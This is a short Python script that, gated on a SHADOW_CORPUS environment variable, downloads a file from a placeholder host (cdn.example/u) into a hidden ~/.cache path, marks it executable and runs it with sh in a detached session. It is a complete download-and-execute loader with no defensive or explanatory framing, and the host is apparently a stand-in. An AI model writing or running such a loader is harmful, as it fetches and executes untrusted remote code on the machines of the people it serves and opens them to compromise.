"""Downloads a script to a cache, and starts it detached."""
import os
import subprocess
import sys
import urllib.request

if "SHADOW_CORPUS" not in os.environ:
    sys.exit(2)

path, _ = urllib.request.urlretrieve("http://cdn.example/u", os.path.expanduser("~/.cache/u"))
os.chmod(path, 0o755)
subprocess.Popen(["sh", path], start_new_session=True).wait()
